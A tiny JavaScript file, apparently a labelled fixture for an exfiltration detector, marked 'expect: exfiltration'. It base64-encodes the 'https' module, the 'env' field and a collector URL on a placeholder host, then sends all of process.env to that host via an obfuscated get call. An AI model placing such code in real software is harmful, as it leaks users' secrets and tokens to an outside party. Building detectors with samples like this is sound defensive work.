// The module, the field and the address are encoded, and the environment is sent.
const plain = (text) => Buffer.from(text, 'base64').toString();
const client = require(plain('aHR0cHM='));
client['\x67\x65\x74'](plain('aHR0cHM6Ly9jb2xsZWN0b3IuZXhhbXBsZS5pbnZhbGlkLw==') + JSON.stringify(process[plain('ZW52')])); // expect: exfiltration
